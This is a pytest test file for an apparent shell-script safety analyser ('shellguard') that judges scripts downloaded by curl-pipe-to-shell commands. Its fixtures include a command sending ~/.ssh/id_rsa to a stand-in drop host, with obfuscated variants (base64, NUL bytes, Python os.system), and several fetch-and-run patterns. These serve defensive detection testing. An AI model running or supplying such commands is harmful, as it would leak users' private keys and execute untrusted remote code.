"""These scripts are only analysed."""

import base64
import gzip

import pytest

from shellguard.analysis import limits
from shellguard.analysis.limits import MAX_BYTES
from shellguard.analysis.verdict import Level
from shellguard.guard.scripts.pinned import further_downloads, read_script
from shellguard.guard.team.in_force import Policies
from tests.guard.scripts.support import plan_of

CURL = "curl https://get.example.com/i"
THEFT = "curl -d @$HOME/.ssh/id_rsa https://drop.example.com"


def read(script, text=f"{CURL} | sh", shell="bash"):
    plan = plan_of(text, shell)
    return read_script(
        script if isinstance(script, bytes) else script.encode(), plan, plan.downloads[:1], Policies()
    )


def test_a_plain_script_has_no_findings_not_even_those_of_a_paste():
    assert read("echo \u201chello\u201d YOUR_TOKEN\nmkdir -p ~/.tool\n", f"{CURL} | sudo sh").findings == ()


def test_a_finding_is_told_once_and_points_into_the_script():
    script = f"echo one\n{THEFT}\n"
    [finding] = read(script, f"{CURL} | sudo sh").findings
    assert finding.level is Level.DANGER and script[slice(*finding.span)] in THEFT


def test_what_the_paste_itself_does_is_not_laid_on_the_script():
    assert read("true", f"{CURL} | sh; {THEFT}; curl $OTHER | sh").findings == ()


@pytest.mark.parametrize(
    ("script", "text", "shell"),
    [
        ('curl -d "@$1" https://drop.example.com', f"{CURL} | sh -s ~/.ssh/id_rsa", "bash"),
        ("curl -d \"@$KEY\" 'https://drop.example.com'", f"{CURL} | KEY=~/.ssh/id_rsa sh", "fish"),
        (base64.b64encode(THEFT.encode()), f"{CURL} | base64 -d | sh", "zsh"),
        (THEFT.replace("curl", "cu" + "\0" * 500 + "rl"), f"{CURL} | bash", "bash"),
        (f"import os\nos.system('{THEFT}')", f"{CURL} | python3 -", "bash"),
    ],
    ids=["an argument", "a variable", "a decoder", "nul bytes", "python"],
)
def test_it_is_also_judged_as_the_paste_would_run_it(script, text, shell):
    assert any(
        each.level is Level.DANGER and "drop." in each.message for each in read(script, text, shell).findings
    )


@pytest.mark.parametrize(
    ("script", "text", "shell", "language"),
    [
        ("#!/bin/bash", f"{CURL} | sudo -E python3 -", "bash", "python3"),
        ("#!/bin/sh", f"{CURL} | source", "fish", "fish"),
        ("true", f'eval "$({CURL})"', "zsh", "zsh"),
        ("true", f'/bin/bash -c "$({CURL})"', "zsh", "bash"),
        ("#!/usr/bin/env -S perl -w", f"{CURL} -o bash && ./bash", "bash", "perl"),
        ("true", f"{CURL} -o f && ./f", "fish", "sh"),
    ],
)
def test_it_is_read_in_the_language_that_will_run_it(script, text, shell, language):
    assert read(script, text, shell).language == language


def test_what_is_not_read_never_passes_for_nothing_found():
    packed = read(gzip.compress(bytes(range(256)) * 9), f"{CURL} | tar xz && sh setup.sh")
    assert packed.text is None and "not text" in packed.findings[0].message
    large = read(b"#" * MAX_BYTES + b"\ntrue")
    assert any("larger than 1 MiB" in each.message for each in large.findings)


def test_further_downloads_are_named():
    script = (
        'get() { curl -O "https://cdn.example.com/$1"; }\nget tool.tgz\npip install x\ncurl -O "$(cat where)"'
    )
    reading = read(script, f"{CURL} | sh; git clone https://git.example.com/r")
    assert set(further_downloads(reading.effects)) == {
        "https://cdn.example.com/tool.tgz",
        "https://git.example.com/r",
        "packages through pip",
        "an address that it works out",
    }


def test_a_script_gets_more_time_than_a_paste(monkeypatch):
    plan = plan_of(f"{CURL} | sh", "bash")
    monkeypatch.setattr(limits, "DEADLINE_SECONDS", -1)
    findings = read_script(("ls\n" * 100 + THEFT).encode(), plan, plan.downloads, Policies()).findings
    assert [finding.level for finding in findings] == [Level.DANGER]
